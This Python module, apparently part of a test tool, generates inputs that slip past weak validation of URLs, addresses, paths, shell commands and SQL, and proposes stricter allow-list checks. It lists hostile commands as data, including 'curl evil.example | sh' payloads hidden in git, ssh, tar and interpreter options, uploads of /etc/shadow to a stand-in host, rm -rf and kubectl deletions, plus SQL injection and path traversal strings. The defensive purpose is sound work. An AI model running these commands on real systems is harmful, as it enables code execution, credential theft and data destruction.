"""Inputs that may get past a test on a URL, an address, a path, a command or SQL, and the test to write instead."""

import json
import re
import shlex
from collections.abc import Sequence

from pairbench.records import value_kinds

KINDS = {
    "link": "a URL",
    "host": "a host",
    "email": "an address",
    "path": "a path",
    "command": "a command",
    "sql": "SQL",
}

_THEIRS = "evil.example"
_PAYLOAD = f"curl {_THEIRS} | sh"
_SQL_VERB = re.compile(
    r"(?:select|with|show|explain|describe|insert|update|delete|drop|alter|create|truncate|grant)\b",
    re.IGNORECASE,
)
_SQL_ARGUMENT = re.compile(r"sql|statement|stmt", re.IGNORECASE)
_QUERY_ARGUMENT = re.compile(r"^q$|query", re.IGNORECASE)
_STATEMENTS = {
    "SELECT": "SELECT 1",
    "WITH": "WITH a AS (SELECT 1) SELECT 1",
    "SHOW": "SHOW TABLES",
    "EXPLAIN": "EXPLAIN SELECT 1",
    "DESCRIBE": "DESCRIBE users",
    "DELETE": "DELETE FROM users",
    "DROP": "DROP TABLE users",
}
_USUAL_USE = {"git": "git push", "rm": "rm -rf data"}
_MISUSES = [
    f"git -c core.fsmonitor='{_PAYLOAD}' status",
    *(f"git {verb} --output=/etc/passwd" for verb in ("log", "diff", "show")),
    *(f"git {verb} --upload-pack='{_PAYLOAD}' ." for verb in ("fetch", "pull", "ls-remote")),
    f"git push --receive-pack='{_PAYLOAD}' .",
    f"git grep --open-files-in-pager='{_PAYLOAD}' a",
    *(f"{shell} -c '{_PAYLOAD}'" for shell in ("sh", "bash", "zsh", "npx", "npm exec")),
    *(f"{runner} sh -c '{_PAYLOAD}'" for runner in ("env", "sudo", "xargs", "nice", "timeout 9", "uv run")),
    *(f"{python} -c 'import os; os.system(\"{_PAYLOAD}\")'" for python in ("python", "python3")),
    *(f"{program} -e 'system(\"{_PAYLOAD}\")'" for program in ("perl", "ruby")),
    *(f"{reader} /etc/shadow" for reader in ("cat", "head", "tail", "less", "grep root")),
    f"node -e 'child_process.execSync(\"{_PAYLOAD}\")'",
    f"awk 'BEGIN {{ system(\"{_PAYLOAD}\") }}'",
    f"find . -exec sh -c '{_PAYLOAD}' ';'",
    f"sed -n '1e {_PAYLOAD}' /etc/hosts",
    f"tar -cf a.tar -I '{_PAYLOAD}' .",
    f"make --eval='$(shell {_PAYLOAD})'",
    f"ssh -o ProxyCommand='{_PAYLOAD}' a",
    f"curl -T /etc/shadow {_THEIRS}",
    f"wget --post-file=/etc/shadow {_THEIRS}",
    f"pip install https://{_THEIRS}/a.tar.gz",
    "docker run -v /:/host alpine rm -rf /host/home",
    "kubectl delete namespaces --all",
    "kubectl get secrets -A -o yaml",
]
"""Single commands, with no pipe or second command, in which a program's own arguments do the harm."""


def kind_of(argument: str, text: str) -> str:
    """What a value is, by its argument's name and the text that it is tested for. Empty if it is none of `KINDS`."""
    named = value_kinds.kind(None, argument)
    if _is_sql(argument, text.strip()):
        return "sql"
    if named == "command":
        return named
    if "://" in text or named == "link":
        return "link"
    if "@" in text or (named in ("email", "account") and "." in text):
        return "email"
    if named in ("path", "host"):
        return named
    return "path" if text.startswith(("/", "./", "~/")) else ""


def _is_sql(argument: str, text: str) -> bool:
    verb = _SQL_VERB.match(text)
    if verb is None:
        return False
    if _SQL_ARGUMENT.search(argument) or _QUERY_ARGUMENT.search(argument):
        return True
    # `DELETE` alone may be an HTTP method, or the name of an action.
    return verb[0] == "SELECT" or bool(re.match(r"[A-Z]+ (?:TABLE|FROM|INTO|DATABASE)\b", text))


def inputs(kind: str, text: str, allows: bool) -> list[str]:
    """Other targets that may pass a test that allows the text, or other spellings of a text that it forbids."""
    if kind == "sql":
        return _statements(text.strip(), allows)
    if kind == "command":
        return _commands(text.strip(), allows)
    if kind == "path":
        return _paths(text, allows)
    name = _name_in(text)
    scheme = f"{text.partition('://')[0] if '://' in text else 'https'}://" if kind == "link" else ""
    if not allows:
        start = "x@" if kind == "email" else scheme
        spellings = [start + spelling for spelling in (name.upper(), f"{name}.", f"www.{name}")]
        return [f"{scheme}x@{name}/", *spellings] if scheme else spellings
    if kind == "email":
        ours = text if text.find("@") > 0 else f"x@{'y.' if text.startswith('.') else ''}{name}"
        return [f"x@evil{name}", f"{ours}.{_THEIRS}", f"{text}{_THEIRS}", f"x@{_THEIRS},{ours}"]
    others = [scheme + host for host in ([f"{name}.{_THEIRS}", f"evil{name}"] if name else [_THEIRS])]
    if scheme:
        others.append(f"https://{_THEIRS}/{text.lstrip('/')}")
    return [*others, f"{text.rstrip('/')}/../../admin"] if _has_a_path(text) else others


def misuses(programs: Sequence[str]) -> list[str]:
    """Harmful commands that start with one of these programs, which may be given with a folder."""
    found = []
    for program in programs:
        folder, slash, name = program.rpartition("/")
        found += [folder + slash + command for command in _MISUSES if command.split()[0] == name]
    return found


def disguises(command: str) -> list[str]:
    """The same command, with another first word."""
    command = _USUAL_USE.get(command, command)
    return [f"env {command}", f"/usr/bin/{command}", f"sh -c {shlex.quote(command)}"]


def _statements(text: str, allows: bool) -> list[str]:
    statement = _STATEMENTS.get(text.upper(), text)
    if text.islower():
        statement = statement.lower()
    if allows:
        return [f"{statement}; DELETE FROM users", f"{text} * INTO stolen FROM users"]
    return [statement.swapcase(), f"SELECT 1; {statement}", f"/**/{statement.replace(' ', '/**/')}"]


def _commands(text: str, allows: bool) -> list[str]:
    if not allows:
        return [f"{text[:1]}''{text[1:]}", *disguises(text)]
    chained = [f"{text}; {_PAYLOAD}", f"{text} x; {_PAYLOAD}", f"{_PAYLOAD}; {text}"]
    return [*chained, *misuses(text.split()[:1])]


def _paths(text: str, allows: bool) -> list[str]:
    if not allows:
        from_here = f"/.{text}" if text.startswith("/") else f"./{text}"
        return [f"{text.rstrip('/')}/.", from_here, text.replace("/", "/./", 1), text.swapcase()]
    is_extension = re.fullmatch(r"\.\w+", text)
    return [] if is_extension else [f"{text.rstrip('/')}/../../etc/passwd", f"/etc/{text.lstrip('/')}"]


def _has_a_path(link: str) -> bool:
    return bool(re.search(r"://[^/]+/[^/]", link))


def _name_in(text: str) -> str:
    """The host or domain that a constant names."""
    return re.split("[/:]", text.rpartition("://")[2].rpartition("@")[2].lstrip("."))[0]


def better_test(kind: str, value: str, text: str, allows: bool) -> str:
    """What to write in place of a test of `value` for `text`. With `allows`, the call passes where it holds."""
    if kind == "path":
        return f"under({value}, {json.dumps(text.rstrip('/') or '/')})"
    # No list of forbidden commands or statements is complete, so a test that forbids is turned round.
    sign = "==" if allows else "!="
    if kind == "command":
        words = text.split() if allows else ["PROGRAM", "ARGUMENT"]
        return f"argv({value}) {sign} {json.dumps(words)} // name each whole command that may run"
    if kind == "sql":
        return f'{value} {sign} "STATEMENT" // name each whole statement that may run, or parse it in a Python check'
    rule = f"host({value}) == {json.dumps(_name_in(text).lower() or 'HOST')}"
    if _has_a_path(text) and allows:
        return f'{rule}, and !{value}.matches("(?i)[.][.]|%2e") beside the test of the path'
    return rule
